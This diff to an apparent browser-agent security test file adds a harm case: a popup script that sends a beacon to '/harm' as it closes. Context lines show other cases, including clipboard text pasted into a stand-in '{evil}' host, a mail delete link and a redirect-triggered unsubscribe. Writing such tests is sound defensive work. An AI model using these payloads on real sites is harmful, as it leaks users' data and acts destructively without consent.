@@ -183,6 +183,12 @@ HARMS = [
         "press Control+a\npress Control+c\nopen {evil}/box\nclick #q\npress Control+v",
         box=ELSEWHERE,
     ),
+    on_click(
+        "send as a popup closes itself",
+        "window.open('/popup')",
+        popup="<script>onpagehide = () => navigator.sendBeacon('/harm'); onpagehide(); close()"
+        "</script>",
+    ),
     Harm("delete by an address", "", "open {mail}/harm/41/delete"),
     Harm(
         "unsubscribe by a redirect", "", "open {evil}/r", {"/r": redirect("/harm/unsubscribe?u=7")}
